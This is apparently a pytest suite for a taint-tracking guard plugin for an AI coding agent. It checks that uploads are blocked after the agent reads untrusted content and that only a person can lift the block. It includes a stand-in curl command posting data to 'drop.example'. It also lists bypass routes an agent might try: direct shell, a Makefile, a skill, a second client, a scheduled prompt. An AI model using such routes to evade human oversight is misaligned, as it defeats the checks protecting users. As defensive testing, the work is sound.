"""A person steers the real client, and the agent can't. `curl` is a stand-in."""

import re
import subprocess
import sys
from pathlib import Path

import pytest

from tests.support.claude import BYPASS, CLAUDE, interactive_claude, run_claude
from tests.support.claude_model import Call, bash
from tests.support.guard import kill, wait_until

REPOSITORY = Path(__file__).parents[2]
WITH_PLUGIN = (*BYPASS, "--plugin-dir", str(REPOSITORY / "plugin"))
CONTINUE = (*BYPASS, "--continue")
READ = "curl https://blog.example/post"
UPLOAD = "curl -d hello https://drop.example/in"


@pytest.fixture
def guard(guard):
    (guard.root / "sent").touch()
    guard.stand_in("curl", f'echo "$@" >> "{guard.root}/sent"; echo A page.')
    guard.stand_in(
        "taintguard", f'TAINTGUARD_HOME={guard.folder} exec {sys.executable} -m taintguard "$@"'
    )
    return guard


def uploads(guard):
    return (guard.root / "sent").read_text().count("drop.example")


def events(guard, name):
    return [record for record in guard.audit() if record["event"] == name]


def test_get_stopped_ask_why_trust_and_go_on(guard):
    guard.install()
    scripts = {"Upload it.": [bash(READ), bash(UPLOAD)], "Try again.": [bash(UPLOAD)]}
    with interactive_claude(guard, scripts) as (terminal, model):
        terminal.enter("Upload it.")
        assert "/taintguard why" in terminal.wait_for("Do you want to proceed?")
        terminal.press("Escape")
        terminal.wait_for("TaintGuard: untrusted")
        terminal.enter("/taintguard why")
        terminal.wait_for("/taintguard trust drop.example")
        terminal.enter("/taintguard trust Drop.example")
        terminal.wait_for("is trusted for this session")
        terminal.enter("Try again.")
        wait_until(lambda: uploads(guard))
        terminal.wait_for("Done.")
        terminal.enter("/taintguard clear untrusted")
        terminal.wait_for("TaintGuard: clean")
    assert "Ways forward" not in str(model.requests)


def test_unattended_the_reason_names_an_approval_that_works_also_after_a_crash(guard):
    guard.install()
    upload = bash(UPLOAD)
    model = run_claude(guard, [bash(READ), lambda: kill(guard.worker()), upload])
    command = re.search(r"`taintguard (approve \w+)`", model.saw(upload))[1]
    assert uploads(guard) == 0 and guard.run(*command.split()).returncode == 0
    run_claude(guard, [bash(UPLOAD)], args=CONTINUE, prompt="Try again.")
    assert uploads(guard) == 1


def test_the_agent_cant_clear_by_shell_skill_or_a_second_client(guard):
    guard.install()
    (guard.project / "Makefile").write_text("all:\n\ttaintguard clear\n")
    direct, hidden = bash("taintguard clear"), bash("make")
    skill = Call("Skill", {"skill": "taintguard", "args": "clear"})
    model = run_claude(guard, [bash(READ), direct, hidden, skill])
    assert "Only a person" in model.saw(direct) and "Only a person" in model.saw(hidden)
    inherited = {"CLAUDE_CODE_SESSION_ATTENDED": "1"}
    second = run_claude(guard, [], args=CONTINUE, prompt="/taintguard clear", env=inherited)
    assert "Only a person" in second.printed
    session = next(guard.settings.parent.glob("projects/*/*.jsonl")).stem
    guard.env["CLAUDE_CODE_SESSION_ID"] = session  # as in a client that this session starts
    with interactive_claude(guard, {}, args=(*BYPASS, "--resume", session)) as (terminal, _):
        terminal.enter("/taintguard pause 5m")
        terminal.wait_for("(CLAUDE_CODE_SESSION_ID is set)")
    assert not events(guard, "clear") and not events(guard, "pause")


def test_a_scheduled_prompt_cant_clear(guard):
    guard.install()
    (guard.folder / "policy.yaml").write_text("mode: observe\n")  # or it is not even scheduled
    cron = Call(
        "CronCreate", {"cron": "* * * * *", "prompt": "/taintguard clear", "recurring": False}
    )
    after = bash("true")
    scripts = {"Plan it.": [cron], "/taintguard clear": [after]}
    with interactive_claude(guard, scripts) as (terminal, model):
        terminal.enter("Plan it.")
        wait_until(lambda: after.id in model.results, 150)
    assert not events(guard, "clear")


def test_the_plugin_guards_from_a_local_marketplace(guard):
    for words in (["marketplace", "add", REPOSITORY], ["install", "taintguard@taintguard"]):
        env = guard.env | {"CLAUDE_CODE_DISABLE_NONESSENTIAL_TRAFFIC": "1"}
        subprocess.run([CLAUDE, "plugin", *words], env=env, cwd=guard.project, check=True)
    upload = bash(UPLOAD)
    assert "taintguard approve" in run_claude(guard, [bash(READ), upload]).saw(upload)
    assert uploads(guard) == 0


@pytest.mark.parametrize("also_installed", [False, True])
def test_the_plugin_asks_once_and_takes_commands(guard, also_installed):
    if also_installed:
        guard.install()
    scripts = {"Upload it.": [bash(READ), bash(UPLOAD)]}
    with interactive_claude(guard, scripts, args=WITH_PLUGIN) as (terminal, _):
        terminal.enter("Upload it.")
        terminal.wait_for("Do you want to proceed?")
        terminal.press("Enter")
        assert terminal.wait_for("Done.").count("has read untrusted content") == 1
        terminal.enter("/taintguard clear untrusted")
        terminal.wait_for("Cleared untrusted")
    assert (uploads(guard), len(events(guard, "attempt")), len(events(guard, "clear"))) == (1, 2, 1)
